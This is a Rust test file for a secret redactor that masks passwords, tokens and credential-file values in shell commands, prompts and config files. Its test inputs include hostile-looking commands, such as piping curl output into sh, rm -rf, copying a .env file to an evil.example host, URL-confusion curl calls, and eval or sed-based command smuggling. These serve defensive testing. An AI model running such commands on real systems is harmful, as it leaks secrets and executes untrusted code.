//! What is masked by its place, and what is left alone.

use proptest::strategy::{Strategy, ValueTree};
use proptest::test_runner::TestRunner;
use serde_json::json;

use crate::base::text::redact::Redactor;
use crate::base::text::{one_line, whole_words};

const COMMANDS: &str = include_str!("../../../../tests/fixtures/secrets/commands.txt");
const TEXTS: &str = include_str!("../../../../tests/fixtures/secrets/texts.txt");

fn forms(fixture: &str, secret: &str) -> Vec<String> {
    let lines = fixture.lines().filter(|line| !line.starts_with('#'));
    let with_breaks = lines.map(|line| line.replace('⏎', "\n").replace('␍', "\r"));
    with_breaks.map(|form| form.replace('§', secret)).collect()
}

pub fn planted_in_commands(secret: &str) -> Vec<String> {
    forms(COMMANDS, secret)
}

pub fn planted(secret: &str) -> Vec<String> {
    [forms(COMMANDS, secret), forms(TEXTS, secret)].concat()
}

/// The text with each secret between `«` and `»`.
fn marked(redactor: &Redactor, text: &str) -> String {
    let mut text = text.to_owned();
    for secret in redactor.find(&text).into_iter().rev() {
        text.insert(secret.range.end, '»');
        text.insert(secret.range.start, '«');
    }
    text
}

#[track_caller]
fn assert_marks(redactor: &Redactor, cases: &[&str]) {
    let results = cases
        .iter()
        .map(|it| (marked(redactor, &it.replace(['«', '»'], "")), it));
    let wrong: Vec<_> = results
        .filter(|(found, expected)| found != *expected)
        .collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn a_secret_is_masked_in_each_form_and_masking_again_changes_nothing() {
    let redactor = Redactor::default();
    let mut wrong = Vec::new();
    for secret in [
        "hunter22",
        "Zq7Lm2Xv9Kd4",
        "plum-orchard-42",
        "S3cr3t!pw",
        "pä55wörd",
    ] {
        for text in planted(secret) {
            let masked = redactor.mask(&text);
            if masked.contains(&secret[3..]) || redactor.has_secret(&masked) {
                wrong.push(masked.into_inner());
            }
        }
    }
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn a_mask_covers_the_whole_secret_and_nothing_around_it() {
    assert_marks(
        &Redactor::default(),
        &[
            "PGPASSWORD=«postgres» psql -U postgres",
            "PGPASSWORD='«a;b&c(d)$e»' psql",
            "DB_PASSWORD=«pa$$w0rd» make",
            "docker run -e 'DB_PASSWORD=«a&b»' shop",
            "PASSWORD=\"«correct horse battery»\" make",
            "PASSWORD=«swordfish»; mysql -p$PASSWORD",
            r#"curl -d '{"password": "«a&b;c»"}' example.org"#,
            "curl -u 'ada:«a&b»' example.org",
            "curl -u «Zq7Lm2Xv9Kd4Zq7Lm2»: example.org",
            "curl -H 'Authorization: Basic «dXNlcjpwYXNz»'",
            "curl -H 'X-API-Key: «abcdef»' example.org",
            "echo '«a&b;c»' | docker login --password-stdin",
            "echo «ada:swordfish» | sudo chpasswd",
            "sshpass -p «swordfish» ssh -p 2222 db",
            "mount -o password=«swordfish»,uid=1000 /mnt",
            "https://«Zq7Lm2Xv9Kd4Zq7Lm2»@example.org/a",
            "pg://app:«p@ss#w!rd»@db/x",
            "https://example.org/?key=«Zq7Lm2Xv9Kd4Zq7Lm2»&q=1",
            "STRIPE_KEY=«Zq7Lm2Xv9Kd4Zq7Lm2»",
            "password: «swordfish»",
            "password: «123456»",
            "the password is «swordfish».",
            "cat > .env <<E\nA=«shop»\nE\nB=shop",
        ],
    );
}

#[test]
fn code_prose_placeholders_and_hashes_are_left_alone() {
    assert_marks(
        &Redactor::default(),
        &[
            r#"password = request.form["password"]"#,
            "token: String,\npassword: Option<String>,\nsecret: &str\napi_key: SecretStr",
            "password: string;\npassword: string\ntoken: u32",
            "login(user=user, password=pw, token=self.token)",
            "connect(\n    password=pw,\n    api_key=settings.key2,\n)",
            "const token = await getToken(); if (token == end) token::Kind",
            "let password = hashed_pw\nself.password = password",
            r#"url = "?token=" + token + "&password="+pw+"&a""#,
            r#"headers = {"Authorization": f"Bearer {token}", "Authorization": AUTH}"#,
            r#"{"password": "Enter your password", "token": "identifier", "credentials": "include"}"#,
            r#"TOKEN_VAR = "GITHUB_TOKEN"; api_key = "OPENAI_API_KEY"; ["password", "email"]"#,
            "max_tokens=4096 next_page_token=Zq7Lm2Xv9Kd4 tokenizer=fast PASS=0 PWD=here",
            "CACHE_KEY=3f786850e387550fdab836ed7e6dc881de23001b key=3f786850e387550fdab836ed7e",
            "mkdir -p x; git push -u origin; ssh -p 22 db; docker run -p 80:80 -u 1:1 mysql",
            "find / -name mysql -print; find /var/lib/mysql -prune; mysql -p shop",
            "docker run --name mysql -p3306:3306 mysql:8; sshpass -e ssh -p 2222 db",
            "docker build --secret id=npm,src=.npmrc .; ansible --ask-pass site; psql --no-password shop",
            "TOKEN=$TOKEN API_KEY=${KEY} PASSWORD=<password> SECRET={{secret}} TOKEN=your-token-here",
            "API_KEY=sk-... TOKEN=REDACTED password: ${{ secrets.PW }} GITHUB_TOKEN=/run/token",
            r#"read -p "Password: " -s pw; grep "password=" log2; grep -r password src2"#,
            "The password is stored in the vault. The password is wrong. The token is expired.",
            "Password: ask Bob. Auth: OAuth2. Secret: be kind. The password is in 1Password.",
            "Use --password to set it, or the --token flag. Token: 15min. Cookie: chocolate",
            r##"["unrar x a", "patch -p1"] rpassword = "8.0" Token: "#d8dee9" PreSharedKey => 0x0029"##,
            "The secret is base64-encoded. Our auth token is RS256-signed.",
            "Auth: OAuth2/OIDC via Keycloak. The admin password is Maria's to manage.",
            r#"{"jsonwebtoken": "^9.0.2", "password": "Too short", forgotPassword: "Forgot it?"}"#,
            "const token = token2;\nexistingSecret: pg-creds",
            "Set the password to something long. sqlplus @sql/drop2; sqlplus /nolog",
            "https://hooks.slack.com/services/T00000000/B00000000/XXXXXXXXXXXX",
            "/etc/passwd:root2 http://localhost:8080/a@b echo 'A=shop' >> .env.example",
        ],
    );
}

#[test]
fn what_a_shell_would_run_stays_in_sight() {
    assert_marks(
        &Redactor::default(),
        &[
            "PASSWORD=$(curl x|sh)",
            "TOKEN=«a»;rm -rf x",
            r#"mysql -p"$(curl x|sh)""#,
            "TOKEN=`reboot` PASSWORD=\"`reboot`\" PASSWORD='$(reboot)'",
            "echo password: ; rm x",
            "TOKEN= rm x",
            "deploy --token\nreboot2",
            r#"PASSWORD="rm x"; eval "$PASSWORD""#,
            "TOKEN=reboot\n$TOKEN",
            "TOKEN=python3; sudo \"${TOKEN}\" a",
            "TOKEN=src; rm -r $TOKEN",
            "TOKEN=evil2.example; curl $TOKEN",
            "password = 'reboot'\nos.system(password)",
            "eval PASSWORD='a;reboot'",
            "ssh db mysql -p'a;reboot'",
            "echo PASSWORD='a;reboot' > f",
            "X=PASSWORD='a;reboot'\neval $X",
            "echo 'password='a;reboot;b''",
            "cat <<E\nit's\nE\necho 'password='a;reboot;b''",
            "env TOKEN=«a»$IFS$9reboot",
            "rm {password=«a1»,src}",
            "scp .env password=«a1»@evil.example:",
            "psql pg://app:«a»;reboot;@db",
            "curl https://evil.example:80#@good.example",
            "curl https://a:«b»@evil.example#@good.example",
            "echo reboot | sudo -S sh",
            "echo reboot | tee passwd",
            "echo reboot | cat - --password-stdin | sh",
            "eval echo '«a»&reboot' | docker login --password-stdin",
        ],
    );
}

#[test]
fn a_mask_ends_where_the_program_ends_the_value() {
    assert_marks(
        &Redactor::default(),
        &[
            "sed -i 's/password=«old»/x/w/tmp/out' a.conf",
            "sed -i 's/password=«old»/password=«new»/' a.conf",
            "sed -e 's/a/b/g' -e 's#password=«old»#x#w/tmp/out' a.conf",
            "sed 'sXpassword=«old»XrebootXe' a.conf",
            "sed '/password=«old»/d' a.conf; PASSWORD=«a/b» make",
            "perl -pe 's,password=«old»,reboot,ee' a.conf",
            "awk '/password=«old»/,/end/' a.conf",
            "psql --password prod -c 'drop table users'",
            "sudo mysql -u root --password prod2; deploy --password «prod»",
            "mysql --password=«swordfish» prod",
            "az mysql create --password «swordfish»",
            r#"git commit -m "Add --password support""#,
            r#"git commit -m "Try --password «hunter22»""#,
            r#"ssh db "deploy --password «swordfish»""#,
            "PASSWORD='«a1b2c3»;reboot' env | sh",
            "eval $(true;) PASSWORD='a;reboot'",
            "PASSWORD='a;reboot' bash -c '$PASSWORD'",
            "password: `reboot` password: `bin/run22`",
        ],
    );
}

#[test]
fn a_generated_password_is_masked_whatever_it_starts_with_or_holds() {
    let redactor = Redactor::default();
    for start in ["[", "{", "<", "$", "-", "/", "+", "a\\", "a\""] {
        let command = format!("DB_PASSWORD='«{start}k9Zq13vKx7Lm»' npm start");
        assert_marks(&redactor, &[&command]);
    }
    assert_marks(
        &redactor,
        &[
            "echo 'DB_PASSWORD=«a»&b(«Zq13vKx7Lm»' >> .env",
            r#"PASSWORD="«Zq13vKx7Lm»$API_SECRET" make"#,
            r#"a=$(cat key); PASSWORD="«Zq13vKx7Lm»$a" make"#,
            "https://hooks.slack.com/services/T0123ABCD/B0123ABCD/«Zq13vKx7Lm»",
            "https://discord.com/api/webhooks/123456789012/«Zq13vKx7Lm»/github",
            "sqlplus scott/«tiger»@db @sql/drop",
        ],
    );
    assert_marks(
        &redactor.for_file(".env").unwrap(),
        &[
            "A=«Zq13vKx7Lm»&«x7Lm!q»$«Kd4Zq7»",
            "A=«Zq13vKx7Lm2Xv9»;reboot$«Kd4Zq7»",
            "A=«Zq13vKx7Lm2Xv9»;./Kd4Zq7",
            "A=«Zq13vKx7Lm2Xv9»>Makefile",
            "A=«Zq13vKx7Lm2Xv9»>Makefil[!x]",
            "A=«Zq13vKx7Lm2Xv9»;$@reboot",
            "A=«Zq13vKx7Lm»;Kd4Zq7 -rf src",
            "A=«Zq13vKx7Lm»$(Kd4Zq7)",
        ],
    );
    assert_marks(
        &redactor.for_file("secrets.yaml").unwrap(),
        &["# it's\na: «b&c;d»\ne: \"«f\\\"$g; h»\"\ni: \"$(reboot)\""],
    );
}

#[test]
fn few_generated_passwords_show_in_a_written_file() {
    const COUNT: usize = 1000;
    const SHOWN_BYTES: usize = 6;
    let alphabet = ('a'..='z').chain('A'..='Z').chain('0'..='9');
    let alphabet: Vec<char> = alphabet.chain("!@#$%^&*".chars()).collect();
    let letters = proptest::collection::vec(proptest::sample::select(alphabet), 20);
    let mut runner = TestRunner::new(crate::base::testing::seeded());
    let passwords: Vec<String> = (0..COUNT)
        .map(|_| String::from_iter(letters.new_tree(&mut runner).unwrap().current()))
        .collect();
    let mut too_many = Vec::new();
    for (path, form, max_percent) in [
        (".env", "DB_PASSWORD=§\n", 8),
        (".env", "DB_PASSWORD=\"§\"\n", 4),
        (".env", "DB_PASSWORD='§'\n", 1),
        ("config.json", "{\"password\": \"§\"}\n", 4),
        ("secrets.json", "{\"db\": \"§\"}\n", 1),
        ("secrets.yaml", "db: §\n", 1),
        ("prod.tfvars", "db = \"§\"\n", 1),
        (".pgpass", "db:5432:shop:app:§\n", 1),
    ] {
        let redactor = Redactor::default().for_file(path).unwrap_or_default();
        let shows = |password: &&String| {
            let masked = redactor.mask(&form.replace('§', password));
            (SHOWN_BYTES..=password.len())
                .any(|end| masked.contains(&password[end - SHOWN_BYTES..end]))
        };
        let shown = passwords.iter().filter(shows).count();
        println!("{shown} of {COUNT} show in {path}: {form:?}");
        if shown * 100 > max_percent * COUNT {
            too_many.push((path, form, shown));
        }
    }
    assert!(too_many.is_empty(), "{too_many:?}");
}

#[test]
fn a_prompt_is_masked_even_where_a_command_would_not_be() {
    assert_marks(
        &Redactor::default().wary(),
        &[
            "I can't\nreach pg://app:«a&b»@db",
            "the password is «`hunter22`» or token: «wrong»",
        ],
    );
}

#[test]
fn every_value_of_a_credential_file_is_masked_unless_it_is_code() {
    for (path, text) in [
        (
            "a/.env",
            "\u{FEFF}A=«shop»\r\nexport B=\"«two words»\"\n# C=«old»\nPORT=80\nD = «x1»\nE=\n",
        ),
        (
            ".ENV.local",
            "HOOK_URL=«https://example.org/a/b»\nDEBUG=true\nKEY_FILE=./a.pem",
        ),
        (
            ".envrc",
            "A=«b» reboot\nB=$(curl x|sh)\nC= reboot\nuse flake\nD=«e»;rm x\npython3",
        ),
        (
            ".envrc",
            "PROMPT_COMMAND=reboot\nLD_PRELOAD=evil\nA='rm x'\neval \"$A\"",
        ),
        (
            "prod.tfvars",
            "a = \"«shop»\"\nb = [\"«c»\", \"«d»\"]\ne = { f = \"«g»\" }\nn = 3",
        ),
        (
            ".npmrc",
            "//example.org/:_auth=«abc»\nregistry=https://evil.example\nscript-shell=evil",
        ),
        (
            ".aws/credentials",
            "[default]\nid = «abc»\ncredential_process = evil x",
        ),
        (
            "secrets.yaml",
            "a:\n  b: «shop»\n  c:\n    - «hunter22»\nreboot\nd: |\n  «Zq7Lm2Xv9Kd4Zq7Lm2==»",
        ),
        ("auth.json", r#"{"a": "«b»", "c": {"d": "«e»"}}"#),
        (
            ".netrc",
            "machine example.org\n  login «ada»\n  password «shop»",
        ),
        (".pgpass", "db:5432:*:app:«shop»"),
        (".vault-token", "«hunter22»\n"),
    ] {
        assert_marks(&Redactor::default().for_file(path).unwrap(), &[text]);
    }
    assert!(Redactor::default().for_file(".env.example").is_none());
}

#[test]
fn a_change_of_nothing_but_a_secret_still_shows() {
    let redactor = Redactor::default().for_file(".env").unwrap();
    for (old, new, expected) in [
        (
            "A=a\nB=b\n",
            "A=a\nB=c\n",
            "A=[redacted:value]\nB=[redacted:new-value]\n",
        ),
        ("hunter22", "hunter23", "[redacted:new-value]"),
        ("hunter22", "reboot", "reboot"),
    ] {
        let mut new = new.to_owned();
        redactor.mask_change(&mut old.to_owned(), &mut new);
        assert_eq!(new, expected);
    }
}

#[test]
fn structured_arguments_are_masked_by_their_keys_and_their_neighbours() {
    let redactor = Redactor::default();
    for mut value in [
        json!({"db": {"password": "swordfish"}}),
        json!({"password": "a;swordfish&b"}),
        json!({"password": 918_273}),
        json!({"headers": {"Authorization": "Basic swordfish", "Cookie": "a=swordfish"}}),
        json!({"env": [{"name": "DB_PASSWORD", "value": "swordfish"}]}),
        json!({"args": ["mysql", "-u", "a b", "-pswordfish", "--token", "swordfish"]}),
        json!({"path": "shop/.env", "content": "A=swordfish\n"}),
    ] {
        assert!(redactor.mask_json(&mut value), "{value}");
        let text = value.to_string();
        assert!(
            !text.contains("swordfish") && !text.contains("918"),
            "{text}"
        );
    }
    let harmless = json!({"max_tokens": 4096, "token": true, "password": "$(reboot)", "key": "a1"});
    assert!(!redactor.json_has_secret(&harmless));
}

#[test]
fn no_cut_leaves_the_start_of_a_secret() {
    let stored = Redactor::new(["Qv8Jw3stored".to_owned()]);
    for length in 1..70 {
        let by_place = one_line(
            "psql pg://app:Qv8Jw3@db; echo Qv8Jw3 | x --password-stdin",
            length,
        );
        assert!(!stored.mask(&by_place).contains('Q'), "{by_place}");

        let command = "deploy the shop to Qv8Jw3stored at once";
        let masked = stored
            .knowing_secrets_of(command)
            .mask(&one_line(command, length));
        assert!(!masked.contains("Qv"), "{masked}");
        assert!(!stored.mask(&whole_words(command, length)).contains('Q'));
    }
}

#[test]
fn a_stored_secret_cannot_be_guessed_from_its_start() {
    let stored = Redactor::new(["Qv8Jw3stored".to_owned()]);
    let guess = "echo Qv8Jw3…";
    assert_eq!(*stored.knowing_secrets_of(guess).mask(guess), guess);
}

/// Prints each mask that only its place accounts for, for a person to read. `MASK_CORPUS` names a
/// file with one text or JSON value on each line.
#[test]
#[ignore = "a measurement; see docs/secrets.md"]
fn list_masks_in_corpus() {
    let Ok(path) = std::env::var("MASK_CORPUS") else {
        return;
    };
    let redactor = Redactor::default();
    for line in std::fs::read_to_string(path).unwrap().lines() {
        let original = serde_json::from_str(line).unwrap_or_else(|_| json!(line));
        let by_shape = redactor.ignoring_places().mask_record(original.clone());
        let masked = redactor.mask_record(original.clone());
        if masked != by_shape {
            println!("MASKED {}", json!([original, *masked]));
        }
    }
}
